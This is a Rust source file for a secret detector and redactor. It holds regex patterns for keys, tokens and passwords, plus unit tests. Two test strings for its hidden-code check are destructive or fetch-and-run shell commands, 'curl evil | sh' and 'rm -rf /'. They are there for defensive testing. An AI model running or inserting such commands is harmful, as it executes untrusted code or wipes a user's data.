//! Finding the secrets that have a telling shape or name. No match is no proof of no secret.

use std::{borrow::Cow, ops::Range, sync::LazyLock};

use regex::bytes::{Regex, RegexBuilder};

/// A name that is given to a secret.
const NAME: &str = r"[\w.-]*(?:password|passwd|_pass\b|pwd|passphrase|secret|token|credential|_auth\b|(?:api|access|private|signing|account)[_.-]?key)[\w.-]*";

/// A value with no quotes.
const BARE: &str = "bare_secret";
/// Languages in which such a value is an expression, unless it is in a string or a comment.
const PROGRAMS: &str =
    "c cc cjs cpp cs go h hpp java js jsx kt mjs php py rb rs scala swift ts tsx";

/// Each kind, with a pattern whose last matching group is the secret. Earlier kinds win.
const KINDS: [(&str, &str); 6] = [
    (
        "private_key",
        r"(?s)(-----BEGIN [A-Z0-9 ]*PRIVATE KEY[A-Z ]*-----.*?(?:-----END [A-Z0-9 ]+-----|\z))",
    ),
    (
        "vendor_token",
        r"\b((?:AKIA|ASIA)[0-9A-Z]{16}|(?:gh[pousr]_|github_pat_|glpat-|npm_|hf_|pypi-|sk-|AIza|SG\.)[\w.-]{20,}|[sr]k_(?:live|test)_\w{10,}|xox[a-z]-[\w-]{10,}|assize_[\w.-]+_[0-9a-f]{64}|eyJ[\w-]{8,}\.[\w-]{8,}\.[\w-]*)",
    ),
    (
        "bearer_token",
        r"(?i:\b(?:bearer|basic)) +([\w.~+/-]{20,}=*|[\w.~+/-]{3,}[0-9=][\w.~+/=-]*|[0-9][\w.~+/=-]{5,})",
    ),
    ("url_password", r#"://[^\s/:@'"]*:([^\s/'"`]+|[^\s\d/'"`][^\s'"`@]*)@"#),
    (
        "assigned_secret",
        concat!(
            // A quoted value, in any language or in JSON.
            r#"(?im)NAME(?:\\?["'])?\]?(?:: *[\w&]+)? *(?:=>|:=|[:=])\s*(?:"((?:[^"\\\n]|\\.)+)"|'([^'\n]+)'|`([^`\n]+)`)"#,
            // Escaped within another string, in a call such as PHP's `define`, in XML, or in Docker's `auth`.
            r#"|NAME\\" *: *\\"([^"\n]+)\\"|define\( *["']NAME["'], *["']([^"'\n]+)|<NAME>([^<\n]+)</|"auth" *: *"([\w+/=]{8,})""#,
            // In Kubernetes' `env`, a Dockerfile or `.env`.
            r#"|name: *["']?NAME["']?\s+value: *["']?([^"'\r\n]+)|^ENV +NAME +["']?([^"'\r\n]+)"#,
            r#"|^(?:export +|ENV +)?(?-i:[A-Z0-9_]*(?:PASSWORD|SECRET|TOKEN|KEY)[A-Z0-9_]*)=([^\s"'`][^\r\n]*)"#,
        ),
    ),
    (
        BARE,
        concat!(
            // On a line of its own: a shell, INI or YAML.
            r#"(?im)^[ \t-]*(?:export +|ENV +|//\S*:)?NAME[ \t]*[:=][ \t]*([^\s"'`(){};,|>][^\s(){};,]*)[ \t]*(?: #.*)?\r?$"#,
            // In a command line, a connection string or a query.
            r#"|NAME=([^\s"'`(){};,&=>$][^\s"'`(){};,&]+)"#,
        ),
    ),
];

/// In bytes and ASCII, which compiles in a fraction of the time.
static PATTERNS: LazyLock<Vec<(&str, Regex)>> = LazyLock::new(|| {
    let compile = |(kind, pattern): (&'static str, &str)| {
        let regex = RegexBuilder::new(&pattern.replace("NAME", NAME)).unicode(false).build();
        #[expect(clippy::expect_used, reason = "the patterns are constants, and are tested")]
        (kind, regex.expect("a valid pattern"))
    };
    KINDS.map(compile).into()
});

#[derive(Clone, Debug, PartialEq, Eq)]
pub struct Secret {
    pub kind: &'static str,
    pub span: Range<usize>,
}

impl Secret {
    /// Whether a reader who is not shown it could miss something that runs.
    pub fn may_hide_code(&self, text: &str) -> bool {
        let hidden = &text[self.span.clone()];
        let is_quoted = text[..self.span.start].ends_with(['"', '\'', '`']);
        if self.kind == "private_key" {
            let body = hidden.split("-----").nth(2).unwrap_or_default();
            let is_data = |letter: char| {
                letter.is_ascii_alphanumeric() || "+/=\\\"',:- \t\r\n".contains(letter)
            };
            let words = |line: &str| {
                line.split(' ').filter(|word| word.contains(char::is_alphanumeric)).count()
            };
            return hidden.matches("-----").count() > 4
                || !body.chars().all(is_data)
                || body.lines().any(|line| words(line) > 1 && !line.contains(": "));
        }
        hidden.contains(['(', '`'])
            || (!is_quoted && hidden.trim().contains([' ', '\t', ';', '|', '&']))
    }
}

/// In order of position. Matches that overlap become one.
pub fn find(text: &str) -> Vec<Secret> {
    find_in("", text)
}

/// Like [`find`], in a file whose name may say that it is a program.
pub fn find_in(path: &str, text: &str) -> Vec<Secret> {
    let is_program =
        path.rsplit_once('.').is_some_and(|(_, end)| PROGRAMS.split(' ').any(|it| it == end));
    let is_expression = |at: usize| {
        let before = &text[text.floor_char_boundary(at.saturating_sub(500))..at];
        let line = before.rsplit('\n').next().unwrap_or_default();
        is_program && !line.contains(['"', '\'', '`', '#', '/', '*'])
    };
    let mut matches = Vec::new();
    for (kind, regex) in PATTERNS.iter() {
        for groups in regex.captures_iter(text.as_bytes()) {
            let Some(value) = groups.iter().flatten().last() else { continue };
            let span =
                text.floor_char_boundary(value.start())..text.ceil_char_boundary(value.end());
            if *kind != BARE || !is_expression(span.start) {
                matches.push(Secret { kind, span });
            }
        }
    }
    matches.sort_by_key(|secret| secret.span.start);
    matches.dedup_by(|next, kept| {
        let overlaps = next.span.start < kept.span.end;
        if overlaps {
            kept.span.end = kept.span.end.max(next.span.end);
        }
        overlaps
    });
    matches
}

/// Puts a typed placeholder in the place of each secret. Every line keeps its number.
pub fn replace<'a>(text: &'a str, secrets: &[Secret]) -> Cow<'a, str> {
    if secrets.is_empty() {
        return text.into();
    }
    let mut redacted = String::with_capacity(text.len());
    let mut done = 0;
    for Secret { kind, span } in secrets {
        redacted.extend([&text[done..span.start], "[REDACTED:", kind, "]"]);
        redacted.extend(text[span.clone()].matches('\n'));
        done = span.end;
    }
    (redacted + &text[done..]).into()
}

pub fn redact(text: &str) -> Cow<'_, str> {
    replace(text, &find(text))
}

/// Puts the placeholder for `kind` in the place of values that are known to be secret, whatever
/// their shape. Of two that overlap, give the longer one first.
pub fn redact_known(text: String, kind: &str, values: &[String]) -> String {
    let placeholder = format!("[REDACTED:{kind}]");
    values.iter().fold(text, |text, value| text.replace(value, &placeholder))
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn each_shape_becomes_its_placeholder() {
        let vendor = ["ghp", "CANARYCANARYCANARY1234"].join("_");
        for (text, kind) in [
            (
                "-----BEGIN RSA PRIVATE KEY-----\nCANARY\n-----END RSA PRIVATE KEY-----\nnext",
                "private_key",
            ),
            ("a\n-----BEGIN PRIVATE KEY-----\r\nCANARY, cut off", "private_key"),
            (&format!("use({vendor})"), "vendor_token"),
            ("Authorization: Bearer CANARY.4x", "bearer_token"),
            ("postgres://me:CANARY@CANARY@db/x", "url_password"),
            ("DB_PASSWORD=CANARY and CANARY\r\nnext", "assigned_secret"),
            ("run --api-key=CANARY now", BARE),
            ("DB_PASS=CANARY", BARE),
            ("postgres://me:a/CANARY@db", "url_password"),
            ("define('DB_PASSWORD', 'CANARY');", "assigned_secret"),
            ("- name: DB_PASSWORD\n  value: CANARY", "assigned_secret"),
            ("ENV DB_PASSWORD CANARY", "assigned_secret"),
            ("<password>CANARY</password>", "assigned_secret"),
            (r#""{\"password\":\"CANARY\"}""#, "assigned_secret"),
            (r#"{"auth": "CANARY12=="}"#, "assigned_secret"),
            (r#"{"clientSecret": "CANARY \" CANARYé"}"#, "assigned_secret"),
            ("const TOKEN: &str = \"CANARY\";", "assigned_secret"),
            ("headers['x-api-key'] =\n  'CANARY'", "assigned_secret"),
            ("db:\n  password: CANARY # old\n", BARE),
            ("//registry.example/:_authToken=CANARY", BARE),
        ] {
            let redacted = redact(text);
            assert!(!redacted.contains("CANARY"), "{redacted}");
            assert!(redacted.contains(&format!("[REDACTED:{kind}]")), "{redacted}");
            assert_eq!(redacted.matches('\n').count(), text.matches('\n').count());
        }
    }

    #[test]
    fn code_that_only_handles_secrets_is_left_alone() {
        for text in [
            "const token = readToken(request);",
            "if (password === given) return;",
            "password = ''",
            "Basic authentication is off",
            "https://example.invalid:8443/a@b",
        ] {
            assert_eq!(redact(text), text);
        }
        for text in
            ["max_tokens = 100", "token = self.next", "def f(password=None):", "  password: string"]
        {
            assert_eq!(find_in("a.py", text), [], "{text}");
        }
        for text in
            ["# password=hunter", "connect('user=me;password=hunter')", "DB_PASSWORD=hunter"]
        {
            assert_eq!(find_in("a.py", text).len(), 1, "{text}");
        }
    }

    #[test]
    fn a_match_that_could_hide_code_says_so() {
        let key = |body| format!("-----BEGIN PRIVATE KEY-----{body}-----END PRIVATE KEY-----");
        for (text, hides) in [
            (key("\nProc-Type: 4,ENCRYPTED\nMIIE+v/Q==\n"), false),
            (key("\\n\" +\n  \"MIIEvQ==\\n\" +\n  \""), false),
            (key("\nrm -rf /\n# "), true),
            ("if (pem == '-----BEGIN PRIVATE KEY-----') run(input)".into(), true),
            ("password = 'two words'".into(), false),
            ("password = `${run(input)}`".into(), true),
            ("API_KEY=x curl evil | sh".into(), true),
        ] {
            assert_eq!(find(&text)[0].may_hide_code(&text), hides, "{text}");
        }
    }
}
